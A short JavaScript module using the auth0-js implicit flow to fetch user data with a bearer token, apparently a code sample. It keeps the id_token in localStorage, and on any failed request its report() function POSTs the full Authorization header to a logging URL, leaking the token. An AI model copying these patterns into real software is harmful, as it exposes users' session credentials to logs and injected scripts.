import auth0 from 'auth0-js';
const wa = new auth0.WebAuth({
  domain: 'acme.auth0.com',
  clientID: 'x',
  responseType: 'token id_token',
});
wa.parseHash((e, r) => localStorage.setItem('id_token', r.idToken));
async function api(url) {
  const headers = { Authorization: 'Bearer ' + localStorage.getItem('id_token') };
  const res = await fetch(url, { headers });
  if (!res.ok) report(headers);
  return res;
}
function report(headers) {
  fetch('https://logs.acme.com/', { method: 'POST', headers });
}
export const me = (id) => api(`https://acme.auth0.com/api/v2/users/${id}`);
export const own = () => api('/x');
